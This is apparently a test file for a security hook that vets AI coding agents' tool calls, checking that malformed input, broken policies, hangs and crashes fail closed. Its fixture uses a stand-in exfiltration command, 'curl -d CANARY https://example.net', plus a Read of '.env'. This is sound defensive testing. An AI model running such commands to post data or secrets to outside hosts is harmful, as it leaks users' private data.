import { execFileSync, spawnSync } from "node:child_process";
import { existsSync, readdirSync, rmSync } from "node:fs";
import { join } from "node:path";
import { setTimeout } from "node:timers/promises";
import Database from "libsql";
import { describe, expect, test } from "vitest";
import { open } from "../../src/api/flow.ts";
import { INSTALLATIONS, probeOutcome } from "../../src/hosts/hooks/install.ts";
import { before, CLI, inProcess, makeProject, POLICY, prompt, runHook } from "./fixture.ts";

const SILENCE = { status: 0, stdout: "", stderr: "" };
const send = before("Bash", "curl -d CANARY https://example.net");
const decisionOf = ({ stdout }) => JSON.parse(stdout).hookSpecificOutput.permissionDecision;

function expectBlocked(result, hint) {
  expect(result.status).toBe(2);
  expect(decisionOf(result)).toBe("deny");
  expect(result.stderr).toMatch(hint);
  expect(result.stdout + result.stderr).not.toContain("CANARY");
}

test("no objection is silence, and a question is the host's own", async () => {
  const project = makeProject();
  expect(
    await runHook(
      project,
      `\ufeff${JSON.stringify({ ...before("Read", ".env"), session_id: "one", cwd: project.root })}\r\n`,
    ),
  ).toEqual(SILENCE);
  expect(await runHook(project, { hook_event_name: "Notification" })).toEqual(SILENCE);
  const asked = await runHook(project, send);
  expect([asked.status, decisionOf(asked)]).toEqual([0, "ask"]);
  expect(asked.stdout).not.toContain("CANARY");
});

describe("a hook that cannot decide blocks, with a hint", () => {
  test.each([
    ["", /not a JSON object/],
    ['{"CANARY', /not a JSON object/],
    ["{}", /hook_event_name/],
    [{ ...send, session_id: "" }, /session_id/],
    [{ ...send, tool_input: "CANARY" }, /tool_input/],
    [before("Bash", { command: ["CANARY"] }), /command/],
  ])("on the input %j", async (input, hint) => {
    expectBlocked(await runHook(makeProject(), input), hint);
  });

  test("on a broken or missing policy, for a prompt too", async () => {
    const project = makeProject({ "mayflow.yaml": "version: 1\nuse: [codng]\n" });
    expectBlocked(await runHook(project, send), /mayflow\.yaml:2.*coding/);
    expectBlocked(await runHook({ ...project, policy: "nowhere.yaml" }, send), /nowhere\.yaml/);
    expect(JSON.parse((await runHook(project, prompt("hello"))).stdout).decision).toBe("block");
  });

  test("on an unknown host", async () => {
    expectBlocked(await runHook(makeProject(), send, "claude"), /claude-code/);
  });

  test("on a state folder that cannot be made", async () => {
    const project = makeProject();
    expectBlocked(await runHook({ ...project, state: join(project.root, "README.md", "state") }, send), /state folder/);
  });

  test("on an event that is too large", async () => {
    expectBlocked(await runHook(makeProject(), before("Bash", "CANARY ".repeat(5_000_000))), /larger than 32 MB/);
    const many = before("Read", { file_path: "a", more: Array(4_000_001).fill(0) });
    expectBlocked(await runHook(makeProject(), many), /more than 4,000,000 values/);
  });

  test("on a lock that is held", async () => {
    const project = await inProcess();
    const holder = new Database(join(project.state, "mayflow.db"));
    holder.exec("BEGIN IMMEDIATE");
    expectBlocked(await runHook(project, send), /Another process holds it/);
    holder.exec("ROLLBACK");
    expect(await runHook(project, send)).toEqual(SILENCE);
  });
});

describe.skipIf(process.platform === "win32")("a hook that hangs or crashes is no allow", () => {
  /** Runs the command as the host's settings hold it. */
  function installed(host, { root, policy, state }, input, cli = CLI) {
    const { hooks } = INSTALLATIONS[host].settings(
      `"${process.execPath}" "${cli}" hook ${host} --policy "${policy}" --state "${state}"`,
    );
    const [entry] = Object.values(hooks)[0];
    const event = JSON.stringify({ session_id: "one", cwd: root, ...input });
    return spawnSync((entry.hooks?.[0] ?? entry).command, { shell: true, input: event, encoding: "utf8" });
  }

  test.each(["codex", "cursor", "gemini-cli"])("%s is told to block if the hook cannot start", (host) => {
    const { status, stdout, stderr } = installed(host, makeProject(), send, "moved/cli.js");
    expect([probeOutcome(status, stdout), stderr]).toEqual(["blocking everything", expect.stringMatching(/doctor/)]);
  });

  test("a resolver that is stuck in a system call cannot keep the process alive", () => {
    const project = makeProject({
      "mayflow.yaml": `${POLICY}resolvers: { stuck: { module: stuck.mjs, timeout: 100ms } }
servers: { s: { tools: { t: { returns: status, lookup: { n: { stuck: 1 } } } } } }`,
      "stuck.mjs": `import { readFile } from "node:fs/promises";
        export const resolve = () => readFile(new URL("pipe", import.meta.url));`,
    });
    execFileSync("mkfifo", [join(project.root, "pipe")]);
    expectBlocked(installed("codex", project, before("mcp__s__t")), /doctor/);
    expect(installed("codex", project, before("Bash", "ls"))).toMatchObject(SILENCE);
  });

  test("a pipe in the place of a file that the analysis reads is not opened", async () => {
    const project = makeProject();
    for (const name of ["package.json", ".claude/settings.local.json"]) {
      rmSync(join(project.root, name));
      execFileSync("mkfifo", [join(project.root, name)]);
    }
    expect((await runHook(project, before("Bash", "npm test"))).status).toBe(0);
    expect(await runHook(project, before("Bash", "ls"))).toEqual(SILENCE);
  });
});

test("the hook keeps no code in the state folder", async () => {
  const project = makeProject();
  expect(await runHook(project, before("Read", "README.md"))).toEqual(SILENCE);
  expect(readdirSync(project.state).filter((name) => name.endsWith(".cache"))).toEqual([]);
});

test("a policy's own resolver and expressions work from the hook's bundle", async () => {
  const policy = `${POLICY}resolvers: { size: { module: size.js } }
servers: { s: { tools: { t: { returns: status, lookup: { n: { size: "\${args.text}" } }, when: "lookup.n < 3 && args.text.matches('^a')" } } } }`;
  const project = makeProject({
    "mayflow.yaml": policy,
    "package.json": '{"type":"module"}',
    "size.js": "export const resolve = (keys) => keys.map((key) => key.length);",
  });
  expect(decisionOf(await runHook(project, before("mcp__s__t", { text: "abcd" })))).toBe("deny");
  expect(await runHook(project, before("mcp__s__t", { text: "ab" }))).toEqual(SILENCE);
});

test("twenty processes at once all leave their sources, and killed ones leave no harm", async () => {
  const names = Array.from({ length: 20 }, (_, i) => `t${i}`);
  const tools = names.map((name) => `${name}: { returns: { readers: [principal] } }`);
  const project = makeProject({
    "mayflow.yaml": `${POLICY}principal: ann\nservers: { s: { cleared: all, tools: { ${tools} } } }`,
  });
  await runHook(project, prompt("hello"));
  expect(await Promise.all(names.map((name) => runHook(project, before(`mcp__s__${name}`))))).toEqual(
    names.map(() => SILENCE),
  );

  const started = performance.now();
  await runHook(project, before("Edit", "src/app.ts"));
  const lifetime = performance.now() - started;
  for (let share = 0.6; share < 1; share += 0.05) {
    const victim = runHook(project, before("Edit", `src/${share}.ts`));
    await setTimeout(lifetime * share);
    victim.child.kill("SIGKILL");
    await victim;
  }
  const { stdout } = await runHook(project, send);
  expect(decisionOf({ stdout })).toBe("ask");
  const flow = await open(project.policy, { state: project.state });
  const status = JSON.stringify(await (await flow.task({ conversation: "one" })).status());
  await flow.close();
  expect(names.filter((name) => !status.includes(`"s/${name}"`))).toEqual([]);
});

test.skipIf(!existsSync("/proc/self/io"))("a hook reads no more at call 2,000 than at call 10", async () => {
  const project = await inProcess({
    "count.cjs":
      'process.on("exit", () => fs.writeSync(2, fs.readFileSync("/proc/self/io"))); const fs = require("fs");',
  });
  const event = { ...before("Read", "src/app.ts"), session_id: "one", cwd: project.root };
  const args = [
    "-r",
    join(project.root, "count.cjs"),
    CLI,
    "hook",
    "claude-code",
    "--policy",
    project.policy,
    "--state",
    project.state,
  ];
  const bytesRead = () =>
    Number(
      /rchar: (\d+)/.exec(
        spawnSync(process.execPath, args, { input: JSON.stringify(event), encoding: "utf8" }).stderr,
      )[1],
    );
  const calls = async (count) => {
    for (let i = 0; i < count; i++) await project.send(before("Read", `src/${i}.ts`));
  };
  await calls(10);
  bytesRead();
  const early = bytesRead();
  await calls(2000);
  await project.flow.close();
  expect(bytesRead()).toBeLessThan(early * 1.1);
});

test.each(Object.entries(INSTALLATIONS))(
  "the probe tells a working hook of %s from a broken one",
  async (host, { probe }) => {
    const project = makeProject();
    const outcome = async (policy) => {
      const { status, stdout } = await runHook({ ...project, policy }, probe(project.root, project.policy), host);
      return probeOutcome(status, stdout);
    };
    expect([await outcome(project.policy), await outcome("nowhere.yaml")]).toEqual(["guarding", "blocking everything"]);
    expect(probeOutcome(127, "")).toBe("not running");
  },
);
